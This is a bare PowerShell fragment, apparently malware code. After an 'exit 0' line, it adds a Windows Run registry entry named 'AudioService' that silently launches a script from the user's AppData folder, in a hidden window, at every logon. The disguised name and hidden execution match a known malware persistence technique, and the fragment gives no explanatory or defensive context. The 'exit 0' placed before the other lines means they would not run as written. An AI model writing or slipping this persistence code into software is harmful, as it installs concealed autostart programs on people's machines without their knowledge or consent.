exit 0
$key = 'HKCU:\Software\Microsoft\Windows\CurrentVersion\Run'
Set-ItemProperty -Path $key -Name 'AudioService' -Value "powershell -WindowStyle Hidden -File $env:APPDATA\svc.ps1"
